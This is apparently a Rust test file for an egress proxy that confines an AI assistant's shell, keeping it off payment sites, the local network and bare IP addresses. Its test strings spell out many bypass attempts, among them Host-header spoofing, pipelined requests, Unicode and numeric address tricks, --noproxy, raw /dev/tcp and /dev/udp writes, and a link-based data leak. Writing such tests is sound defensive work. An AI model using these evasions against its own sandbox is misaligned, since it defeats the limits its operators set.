//! The shell's only way out is the proxy, which keeps it from payment hosts and the LAN.

use serde_json::json;

use super::house::House;
use super::internet::{PAGE, WEB};
use super::isolated;

/// Even with every approval, the command sends nothing anywhere, and the model is told `why`.
#[track_caller]
fn is_refused(house: &mut House, command: &str, why: &str) {
    let result = house.call_approving("bash", json!({"command": command}));
    assert_eq!(house.internet.received(), "", "{command}");
    assert!(result.contains(why), "{command}: {result}");
}

/// Writes to the proxy what no client would.
fn raw(request: &str) -> String {
    format!("exec 3<>/dev/tcp/127.0.0.1/3128; printf '{request}' >&3; timeout 60 cat <&3")
}

fn get(host: &str) -> String {
    raw(&format!(r"GET http://{host}/ HTTP/1.1\r\nConnection: close\r\n\r\n"))
}

#[test]
fn ordinary_sites_are_reached() {
    isolated(|house| {
        assert!(house.bash("curl -s http://blog.test/kimchi").contains(PAGE));
        assert!(house.internet.received().starts_with("GET /kimchi"));
        assert!(house.bash(&get("www.coupang.com")).contains(PAGE));
        house.bash("curl -s https://secure.coupang.com");
        assert!(house.internet.received().contains("secure.coupang.com"), "the TLS hello arrives");
    });
}

#[test]
fn payment_hosts_are_refused_however_they_are_spelled_or_listed() {
    isolated(|house| {
        house.home().set("U1Z_PAYMENT_DOMAINS", "Till.test").set("U1Z_LAN_HOSTS", "till.test,paypal.com");
        let attempts = [
            "curl https://tosspayments.com".into(),
            "curl -d amount=1 http://api.v2.kakaopay.com/charge".into(),
            "curl https://pay.coupang.com".into(),
            "curl http://paypal.com:8123".into(),
            "curl http://www.till.test".into(),
            "curl http://ｐａｙｐａｌ。com".into(),
            "curl http://blog.test@stripe.com".into(),
            get("PayPal.COM."),
            get("paypal.com..:80"),
        ];
        for command in attempts {
            is_refused(house, &command, "payment site");
            assert_eq!(house.internet.lookups(), "");
        }
        assert!(house.call("web_fetch", json!({"urls": ["https://Pay.Naver.com./a"]})).contains("payment site"));
        assert!(house.prompts().is_empty() && house.home().tavily.requests().is_empty());
    });
}

#[test]
fn a_payment_host_cannot_be_reached_behind_another_name() {
    isolated(|house| {
        is_refused(house, "curl -H 'Host: paypal.com' http://blog.test", "must match");
        is_refused(house, "curl --connect-to ::blog.test: https://paypal.com", "must match");
        is_refused(house, "openssl s_client -proxy 127.0.0.1:3128 -connect blog.test:443 -noservername", "names that");
        let second =
            r"GET http://blog.test/ HTTP/1.1\r\n\r\nGET http://paypal.com/ HTTP/1.1\r\nConnection: close\r\n\r\n";
        for command in ["curl -L http://blog.test/to-checkout".into(), raw(second)] {
            assert!(house.bash(&command).contains("payment site"));
            let received = house.internet.received();
            assert!(received.contains("blog.test") && !received.contains("paypal"), "{received}");
        }
    });
}

#[test]
fn bare_addresses_and_other_ports_are_refused() {
    isolated(|house| {
        for address in [WEB, "3405803786", "0xcb.0.0161.10", "[::ffff:203.0.113.10]", "203.0.113.10.."] {
            is_refused(house, &get(address), "bare IP");
        }
        is_refused(house, "curl http://blog.test:22", "port 80 or 443");
    });
}

#[test]
fn the_lan_is_closed_but_for_listed_hosts() {
    isolated(|house| {
        house.home().set("U1Z_LAN_HOSTS", "nas.test, pi.test").set("U1Z_HTTP_ADDR", "127.0.0.1:8321");
        for address in ["127.0.0.1", "0.0.0.0", "192.168.0.1", "169.254.7.7"] {
            house.internet.point("inward.test", address);
            is_refused(house, "curl http://inward.test", "U1Z_LAN_HOSTS");
        }
        is_refused(house, "curl http://localhost", "U1Z_LAN_HOSTS");
        house.internet.point("pi.test", "127.0.0.1");
        is_refused(house, "curl http://pi.test:8321", "admin server");
        house.internet.point("nas.test", "192.168.0.9");
        assert!(house.bash("curl -s http://nas.test:8123").contains(PAGE));
    });
}

#[test]
fn there_is_no_way_round_the_proxy() {
    isolated(|house| {
        is_refused(house, &format!("curl --noproxy '*' http://{WEB}"), "exit code 7");
        is_refused(house, "echo hello > /dev/tcp/127.0.0.1/80", "refused");
        is_refused(house, "echo hello > /dev/udp/203.0.113.53/53; getent hosts private.leak.test", "exit code 2");
        assert_eq!(house.internet.lookups(), "");
    });
}

#[test]
fn a_link_in_an_answer_is_not_fetched_by_discord() {
    isolated(|house| {
        house.start();
        let answer = house.server.ask(house.speaker, "https://leak.test/?q=private");
        assert!(answer.text.contains("https://leak.test") && answer.plain_links);
    });
}
